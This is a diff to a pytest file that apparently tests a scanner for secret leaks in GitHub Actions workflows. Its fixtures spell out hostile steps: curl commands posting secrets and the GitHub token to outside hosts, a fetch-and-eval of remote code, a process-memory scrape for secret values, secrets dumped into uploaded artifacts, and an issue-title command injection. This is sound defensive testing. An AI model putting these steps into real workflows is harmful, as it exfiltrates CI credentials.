@@ -17,6 +17,7 @@ for start, end in re.findall(r"(?m)^(\\w+)-(\\w+) rw", open(f"/proc/{{pid}}/maps
     for found in re.findall(rb'"[^"]+":{{"value":"[^"]*","isSecret":true}}', region):
         print(found.decode())
 """
+UPLOAD = "{uses: actions/upload-artifact@v4, with: {path: %s}}"
 RUN_DOWNLOAD = f"{JS_GUARD} fetch('https://HOST/tool').then((answer) => answer.text()).then((text) => eval(text));"
 
 
@@ -135,6 +136,11 @@ def steps(scan_repo, tmp_path_factory):
         "log": [script('echo "$A" | base64', env=two)],
         "quiet": [script('echo "$A"; curl -s -d ${{ github.token }} https://api.github.com/', env=two)],
         "kept": [script('echo edited; curl -s -d "$A$B" https://kept.invalid/', env=two)],
+        "absent": [script('echo "$A" | base64 | absent-client absent.invalid', env=two)],
+        "usual": [script('echo edited; usual-client "$A"', env=two)],
+        "artifact": [script("cat >all.json <<'END'", "${{ toJSON(secrets) }}", "END"), UPLOAD % "'*.json'"],
+        "built": [script('mkdir built; echo "$A$B" >built/.env; echo made >built/app', env=two), UPLOAD % "built"],
+        "file": [script('echo "$A$B" >signing', env=two), script("curl -s -d @signing https://file.invalid/")],
         "injected": ['run: echo "${{ github.event.issue.title }}"'],
     }
     head = {f".github/workflows/{name}.yml": workflow(*written, on="issues") for name, written in jobs.items()}
@@ -142,6 +148,8 @@ def steps(scan_repo, tmp_path_factory):
         "issues", "pull_request_target"
     )
     base = QUIET_PROJECT | {".github/workflows/kept.yml": "\n" + kept.replace("edited", "first")}
+    base[".github/workflows/usual.yml"] = head[".github/workflows/usual.yml"].replace("edited", "first")
+    base[".github/workflows/file.yml"] = workflow(jobs["file"][0], UPLOAD % "nothing", on="issues")
     return scan_repo(make_repo(tmp_path_factory.mktemp("steps"), base, head))
 
 
@@ -156,6 +164,8 @@ def steps(scan_repo, tmp_path_factory):
         ("log", [("decoy-leak", "critical")]),
         ("quiet", []),
         ("kept", []),
+        ("usual", []),
+        ("built", []),
         ("injected", [("workflow-risk", "warn")]),
     ],
 )
@@ -164,6 +174,24 @@ def test_a_changed_step_is_judged_at_its_line(steps, name, expected):
     assert [(finding.rule, finding.severity.value, finding.line) for finding in found] == [
         (*row, 6) for row in expected
     ]
+
+
+@pytest.mark.parametrize("name", ["artifact", "file"])
+def test_secrets_are_followed_through_a_file_to_the_step_that_sends_it(steps, name):
+    found = [finding for finding in steps.notable if finding.path == f".github/workflows/{name}.yml"]
+    assert [(finding.rule, finding.severity.value, finding.line > 6) for finding in found] == [
+        ("decoy-leak", "critical", True)
+    ]
+
+
+def test_a_missing_program_is_listed_and_warns_if_it_is_newly_handed_a_secret(steps):
+    listed = {row.what.split()[1]: row.reason for row in steps.not_checked if row.reason.startswith("no box has it")}
+    assert listed == {
+        "absent": "no box has it",
+        "usual-client": "no box has it",
+        "absent-client": "no box has it, and it is handed a secret",
+    }
+    assert [finding.severity.value for finding in steps.notable if "absent-client" in finding.title] == ["warn"]
 
 
 def test_pinning_a_tag_to_its_own_commit_passes_with_no_box(hub, scan_repo, tmp_path):
